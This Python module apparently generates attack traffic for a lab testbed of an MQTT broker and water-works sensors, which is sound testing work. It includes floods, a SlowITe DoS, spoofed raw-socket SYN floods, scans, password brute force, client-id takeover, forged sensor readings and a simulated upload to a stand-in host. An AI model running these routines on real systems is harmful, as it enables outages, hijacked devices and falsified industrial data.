"""What each exercise sends. Every function runs on the attacker's host, inside the lab."""

import random
import socket
from collections.abc import Iterator
from contextlib import ExitStack, suppress
from dataclasses import dataclass

from lab import services, wire
from lab.devices import Device
from lab.network import Network
from lab.site import PASSWORD
from lab.transport import Transport, WebSocket
from lab.waterworks import Waterworks


@dataclass(frozen=True)
class Run:
    """One exercise under way."""

    steps: Iterator[int]  # paced, and bounded in count and time
    user: str
    source: str
    target: tuple[str, int]
    size: int
    chance: random.Random
    device: Device | None  # the attacker, if it is a sensor
    victim: Device | None  # the sensor that it imitates
    network: Network
    transport: Transport
    waterworks: Waterworks | None


def wait_out(run: Run) -> None:
    for _ in run.steps:
        pass


def _session(
    run: Run, client_id: str, password: str = PASSWORD, keep_alive: int = 60
) -> socket.socket | WebSocket:
    peer = run.transport.connect(run.target, services.TIMEOUT)
    peer.sendall(wire.connect(client_id, run.user, password, keep_alive))
    peer.recv(4)
    return peer


def _guess(run: Run) -> str:
    return run.chance.choice(("admin", "plant", "winter", "pump")) + str(run.chance.randrange(9999))


def connect_flood(run: Run) -> None:
    """Many short sessions, each with a few messages."""
    for step in run.steps:
        with suppress(OSError), _session(run, f"load-{step}") as peer:
            for _ in range(run.chance.randint(2, 5)):
                peer.sendall(wire.publish(f"load/{step}/data", b"x" * run.size))
            peer.sendall(wire.message(0xE0, b""))


def publish_flood(run: Run) -> None:
    with _session(run, "bulk") as peer:
        for _ in run.steps:
            peer.sendall(wire.publish("bulk/data", b"x" * run.size))


def slow_dos(run: Run) -> None:
    """SlowITe: `size` sessions that promise the longest keep-alive, and then say nothing."""
    with ExitStack() as held:
        for step in run.steps:
            if step < run.size:
                held.enter_context(_session(run, f"idle-{step}", keep_alive=65_535))


def malformed(run: Run) -> None:
    for step in run.steps:
        with suppress(OSError), _session(run, f"fuzz-{step}") as peer:
            peer.sendall(run.chance.choice(wire.MALFORMED))
            peer.settimeout(0.05)
            peer.recv(16)


def brute_force(run: Run) -> None:
    for _ in run.steps:
        with suppress(OSError):
            _session(run, "client", _guess(run)).close()


def password_guessing(run: Run) -> None:
    """`size` passwords on each connection."""
    for _ in run.steps:
        with suppress(OSError):
            services.log_in(run.target, [_guess(run) for _ in range(run.size)])


def _send_syns(run: Run, ends: Iterator[tuple[str, tuple[str, int]]]) -> None:
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as raw:
        for source, target in ends:
            port, sequence = run.chance.randrange(1024, 65_536), run.chance.getrandbits(16)
            raw.sendto(wire.syn((source, port), target, sequence), (target[0], 0))


def port_scan(run: Run) -> None:
    """The first `size` ports, in a random order."""
    ports = run.chance.sample(range(1, run.size + 1), run.size)
    _send_syns(run, ((run.source, (run.target[0], ports[s % run.size])) for s in run.steps))


def host_scan(run: Run) -> None:
    """One port on every address of the lab's own subnet."""
    subnet = run.source.rpartition(".")[0]
    for step in run.steps:
        with socket.socket() as probe:
            probe.settimeout(0.005)
            probe.connect_ex((f"{subnet}.{step % 254 + 1}", run.target[1]))


def udp_sweep(run: Run) -> None:
    """An empty datagram to one address after another in `network.NOWHERE`, as nmap's UDP ping."""
    with socket.socket(type=socket.SOCK_DGRAM) as sender:
        for step in run.steps:
            with suppress(OSError):
                sender.sendto(b"", (f"172.16.0.{step % 254 + 1}", run.target[1]))


def syn_flood(run: Run) -> None:
    _send_syns(run, ((run.source, run.target) for _ in run.steps))


def spoofed_flood(run: Run) -> None:
    """From random addresses in `network.NOWHERE`."""
    pick = run.chance.randrange
    sources = (f"172.{pick(16, 32)}.{pick(256)}.{pick(1, 255)}" for _ in run.steps)
    _send_syns(run, ((source, run.target) for source in sources))


def udp_flood(run: Run) -> None:
    with socket.socket(type=socket.SOCK_DGRAM) as sender:
        for _ in run.steps:
            sender.sendto(bytes(run.size), run.target)


def beacon(run: Run) -> None:
    for _ in run.steps:
        services.download(run.target, run.size, "www.example.net")


def upload(run: Run) -> None:
    with socket.create_connection(run.target, services.TIMEOUT) as peer:
        peer.sendall(b"PUT /archive HTTP/1.1\r\nHost: www.example.net\r\n\r\n")
        for _ in run.steps:
            peer.sendall(bytes(run.size))
        peer.shutdown(socket.SHUT_WR)
        peer.recv(256)


def wildcard(run: Run) -> None:
    """Listens to everything: a sensor on its usual connection, any other host on a new one."""
    with ExitStack() as listening:
        if run.device:
            run.device.client.subscribe("#")
            listening.callback(run.device.client.unsubscribe, "#")
        else:
            listening.enter_context(_session(run, "probe")).sendall(wire.subscribe("#"))
        wait_out(run)


def foreign_topic(run: Run) -> None:
    messages = (run.victim.next_message() for _ in run.steps)
    if run.device:
        for topic, body in messages:
            run.device.client.publish(topic, body)
        return
    with _session(run, "probe") as peer:
        for topic, body in messages:
            peer.sendall(wire.publish(topic, body.encode()))


def takeover(run: Run) -> None:
    """Connects with another's client id, so that the broker throws the owner out."""
    with ExitStack() as held:
        for _ in run.steps:
            held.enter_context(_session(run, run.victim.sensor.client_id))


def forged_values(run: Run) -> None:
    """A sensor's readings move up by `size` swings; their rate and length stay."""
    run.device.forge = lambda quantity, value: value + run.size * quantity.swing
    wait_out(run)
    run.device.forge = None
